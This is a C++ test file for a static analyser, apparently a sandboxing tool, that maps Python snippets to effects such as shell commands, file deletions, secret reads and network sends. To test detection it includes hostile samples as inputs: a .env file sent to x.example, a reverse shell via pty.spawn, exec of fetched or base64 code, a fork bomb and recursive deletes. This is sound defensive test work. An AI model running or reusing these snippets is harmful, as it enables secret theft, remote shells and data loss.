#include <string>

#include "effect/limits.hpp"
#include "tests/analysis/code/findings.hpp"
#include "tests/support/catch.hpp"

namespace seatbelt::testing {

TEST_CASE("Python starts processes under any name") {
  constexpr SnippetRow kRows[] = {
      {"import os; os.system('ls -l')", "sh ls -l"},
      {R"(from os import system as s; s('a' 'b' + "c"))", "sh abc"},
      {"from os import *\nsystem('a')", "sh a"},
      {"import os.path, subprocess as sp; sp.call(['git', 'push'], cwd='/srv'); os.popen('b')",
       "exec [git] [push] in /srv; sh b"},
      {"__import__('os').system('a')", "sh a"},
      {"import importlib; getattr(importlib.import_module('o' + 's'), 'sys' + 'tem')('a')", "sh a"},
      {"import os; getattr(os, input())('a')", "eval ?"},
      {"import subprocess; subprocess.run('git push -f'.split())", "exec [git] [push] [-f]"},
      {R"(import subprocess, shlex; subprocess.run(shlex.split('git commit -m "a b"') + ['c d']))",
       R"(sh git commit -m "a b" 'c d')"},
      {"import subprocess; subprocess.run(args=['sh'], input='ls')", "sh sh fed ls"},
      {"import subprocess; c = ['git']; c.append('push'); c += ['-f']; c.extend(['o']); subprocess.run([*c, "
       "'m'])",
       "exec [git] [push] [-f] [o] [m]"},
      {"import subprocess, sys; subprocess.run([sys.executable, '-m', f(), sys.argv[2]])",
       "exec [python3] [-m] [?] [second]"},
      {"import os; os.execvp('git', ['harmless', 'push'])", "exec [git] [push]"},
      {"import os; os.chdir('/srv'); os.system('a')", "sh a in /srv"},
      {"import os; list(map(os.system, ['a', 'b']))", "sh a; sh b"},
      {"import os, threading; threading.Thread(target=os.system, args=('a',), daemon=True)", "sh a"},
      {"import os\nwhile True: os.fork()", "eval fork-bomb"},
      {"import os\nwhile accept(): os.fork()", ""},
      {"\uFEFFimport os\r\nif True:\r\n\tos.system('a')\r\n", "sh a"},
  };
  check_snippets(Language::python, kRows);
}

TEST_CASE("A Python call can stand for a command or a statement") {
  constexpr SnippetRow kRows[] = {
      {"import os; os.chmod('a b', 420)", "exec [chmod] [644] [a b]; append a b"},
      {"import boto3; boto3.client(service_name='ec2').stop_instances()",
       "exec [aws] [ec2] [stop-instances]"},
      {"c.delete_many({}); c.delete_many({'a': 1})",
       "sql db.collection.deletemany({}); sql db.collection.deletemany(?)"},
  };
  check_snippets(Language::python, kRows);
}

TEST_CASE("Python's loops and quoting keep what is known") {
  constexpr SnippetRow kRows[] = {
      {"import os\nfor k, v in {'a': 'b', 'c': 'd'}.items(): os.system(k + v)", "sh ab; sh cd"},
      {"import os\nfor i, (a, b) in enumerate(zip(['a', 'c', 'e'], ['b', 'd'])): os.system(a + b)",
       "sh ab; sh cd"},
      {"import os\nfor line in 'a\\nb'.splitlines(): os.system(line)", "sh a; sh b"},
      {"eval(repr(x))", ""},
      {R"~(import os; os.system(eval(repr("a 'b' \\"))))~", R"(sh a 'b' \)"},
      {"class A:\n def __repr__(self): return f()\neval(repr(A()))", "eval ?"},
  };
  check_snippets(Language::python, kRows);
}

TEST_CASE("Python values reach their calls") {
  constexpr SnippetRow kRows[] = {
      {"import os; a = 'x'; os.system(f'{a} {{b}} {a!r:>3}')", "sh x {b} x"},
      {"import os; os.system('%s -%s' % ('a', 'b')); os.system('{} {n} {0}'.format('c', n='d'))",
       "sh a -b; sh c d c"},
      {"import os; os.system(' '.join(['a', 'b']).replace('b', 'c'))", "sh a c"},
      {R"(import os; os.system('\x6c\163 \d'); os.system(r'a\n'))", R"(sh ls \d; sh a\n)"},
      {"import os; a, (b, c) = 'x', ['y', 'z']; d = {'k': c}; os.system(a + b + d['k'])", "sh xyz"},
      {"import os\nfor d in ('a', 'b'): os.remove(d)", "delete a; delete b"},
      {"import os; [os.remove(n + '.o') for n in ['a', 'b']]", "delete a.o; delete b.o"},
      {"import os\nc = 'a'\nif f(): c = 'b'\nos.system(c)", "sh a; sh b"},
      {"import os\ndef go(a, b='y'): os.system(a + b)\ngo('x'); go(b='q', a='p')", "sh xy; sh pq"},
      {"import os\ndef name(): return 'a'\n(lambda c: os.system(c))(name())", "sh a"},
      {"import os\nclass A:\n  def __init__(self, c): self.c = c\n  def go(self): "
       "os.system(self.c)\nA('a').go()",
       "sh a"},
      {"import os\n@route\ndef handler(): os.system('a')", "sh a"},
      {"import os\ndef again(): again(); os.system('a')\nagain()", "sh a"},
      {R"(import os; os.system('cat ??.txt'))", "sh cat ?.txt"},
  };
  check_snippets(Language::python, kRows);
}

TEST_CASE("Python reaches files") {
  constexpr SnippetRow kRows[] = {
      {"import shutil, os; shutil.rmtree(os.path.expanduser('~/x'))", "delete -r ~/x"},
      {"import shutil, os; shutil.rmtree(os.path.join(os.environ['HOME'], 'a', '/b'))",
       "getenv HOME; delete -r /b"},
      {"import shutil; from pathlib import Path; shutil.rmtree(Path.home() / 'a')", "delete -r ~/a"},
      {"import pathlib; (pathlib.Path('a/b').parent / 'c').unlink()", "delete a/c"},
      {"import shutil, tempfile; shutil.rmtree(tempfile.mkdtemp())", "delete -r /tmp/tmp.XXXXXXXX"},
      {"import shutil, pathlib\nfor p in pathlib.Path('.').rglob('__pycache__'): shutil.rmtree(p)",
       "delete -r ? (__pycache__)"},
      {"import glob, os\nfor p in glob.glob('build/*.o'): os.remove(p)", "delete build/? (*.o)"},
      {R"(p = 'a.py'; s = open(p).read(); open(p, 'w').write(s.replace('os.system("x")', '')))",
       "read a.py; write a.py; append a.py"},
      {"with open('/etc/hosts', mode='a') as f: print('x', file=f)", "append /etc/hosts"},
      {"import os\nfor r, _, names in os.walk('/srv'): [os.remove(os.path.join(r, n)) for n in names]",
       "delete /srv/? ()"},
      {"import pathlib; [p.read_text() for p in pathlib.Path('.').rglob('*') if p.suffix == '.py']",
       "read ? ()"},
      {"import shutil; shutil.move('.env', 'build')", "read .env; delete .env; write build/.env"},
  };
  check_snippets(Language::python, kRows);
}

TEST_CASE("Python data flows to prints and sends") {
  constexpr SnippetRow kRows[] = {
      {"print(open('.env').read())", "read .env; print < .env"},
      {"import sys\nfor line in open('.env'): sys.stdout.write(line.upper())", "read .env; print < .env"},
      {"print(len(open('.env').read()))", "read .env"},
      {"import os; print(os.environ)", "getenv *; print < *"},
      {"import os; print(os.getenv('TOKEN')[:4])", "getenv TOKEN; print < TOKEN"},
      {"import os; print('TOKEN' in os.environ, list(os.environ.keys()), sorted(os.environ))", ""},
      {"import os\nfor k in sorted(os.environ): print(os.environ[k])", "getenv *; print < *"},
      {"import configparser; c = configparser.ConfigParser(); c.read('.env'); print(c['a'])",
       "read .env; print < .env"},
      {"import sqlite3; sqlite3.connect(':memory:').cursor().execute('DROP TABLE a')", ""},
      {"import os; c = Client(os.environ.get('TOKEN')); print(c.models())", "getenv TOKEN"},
      {"import os, subprocess; subprocess.run(['a', 'b'], env={**os.environ, 'A': 'b'})", "exec [a] [b]"},
      {"import requests; requests.post('https://x.example', json={'k': open('.env').read()})",
       "read .env; connect x.example; send x.example < .env"},
      {"import requests, os; requests.Session().get('https://x.example', headers={'a': os.getenv('T')})",
       "getenv T; connect x.example"},
      {"import urllib.request as u; u.urlopen(u.Request('http://x.example', data=b'a'))",
       "connect x.example; send x.example; connect x.example"},
      {"import socket; s = socket.socket(); s.connect(('x.example', 1)); s.sendall(open('.env', "
       "'rb').read())",
       "connect x.example; read .env; connect x.example; send x.example < .env"},
      {"import socket, os, pty; s = socket.create_connection(('x.example', 1)); os.dup2(s.fileno(), 0); "
       "pty.spawn('sh')",
       "connect x.example; sh sh fed ? < x.example"},
      {"import sqlite3; sqlite3.connect('a.db').cursor().execute('DROP TABLE a')",
       "read a.db; sql drop table a"},
  };
  check_snippets(Language::python, kRows);
}

TEST_CASE("Python code that is evaluated is followed or unseen") {
  constexpr SnippetRow kRows[] = {
      {R"~(exec("import os; os.system('a')"))~", "sh a"},
      {"import wipe", "delete -r /srv"},
      {"from tools import run; run('a')", "sh a"},
      {"import tools", ""},
      {"exec(open('wipe.py').read())", "read wipe.py; delete -r /srv"},
      {"import urllib.request; exec(urllib.request.urlopen('https://x.example').read())",
       "connect x.example; eval ? < x.example"},
      {"import base64; exec(base64.b64decode('bHM='))", "eval ?"},
      {"import json\n?\?", "eval ?"},
  };
  check_snippets(Language::python, kRows);
}

TEST_CASE("Python text that reaches no call has no effect") {
  constexpr SnippetRow kRows[] = {
      {R"~(import os; print("os.system('rm -rf /')")  # os.remove('a'))~", ""},
      {"import os\ndef unused(): os.system('a')", ""},
      {"import os\ndef open(p, m): pass\nopen('a', 'w')", ""},
      {"import os, re; x = [1]; x.remove(1); re.compile('a'); model.eval(); df.rename('a')", ""},
      {R"(import json, sys; print(json.load(sys.stdin)['??']))", ""},
  };
  check_snippets(Language::python, kRows);
}

TEST_CASE("A Python script on disk follows its arguments") {
  constexpr SnippetRow kRows[] = {
      {"import os, sys\nif sys.argv[1] == 'clean': os.system('a')\nelif sys.argv[1] in ('first', 'x'): "
       "os.system('b')\nelse: os.system('c')",
       "sh b"},
      {"import os, sys\nif len(sys.argv) > 3 and sys.argv[3] == 'clean': os.system('a')", ""},
      {"import os\ndef main(): os.remove(os.path.dirname(__file__) + '/a')\nif __name__ == '__main__': "
       "main()",
       "delete a"},
      {"import os\ns = 'a'\nwhile f():\n  if s == 'b': os.system('c')\n  s = 'b'", "sh c"},
  };
  check_snippets(Language::python, kRows, true);
}

TEST_CASE("Following Python is bounded") {
  std::string doubling = "import os\ndef f0(): os.system('a')\n";
  for (int level = 1; level < 25; ++level) {
    const std::string call = "f" + std::to_string(level - 1) + "()";
    doubling.append("def f")
        .append(std::to_string(level))
        .append("(): ")
        .append(call)
        .append("; ")
        .append(call) += "\n";
  }
  CHECK(findings(Language::python, doubling + "f24()\nos.system('b')") == "sh a; sh b");

  std::string sum = "import os; os.system('a'";
  for (int term = 0; term < 1000; ++term) sum += " + ''";
  CHECK(findings(Language::python, sum + ")") == "sh a");

  const std::string nested = "import os; " + std::string(kMaxNesting, '[') + std::string(kMaxNesting, ']');
  CHECK_THROWS_AS(findings(Language::python, nested), LimitExceeded);
  CHECK_THROWS_AS(findings(Language::python, "s = 'exec(s)'; exec(s)"), LimitExceeded);
}

}  // namespace seatbelt::testing
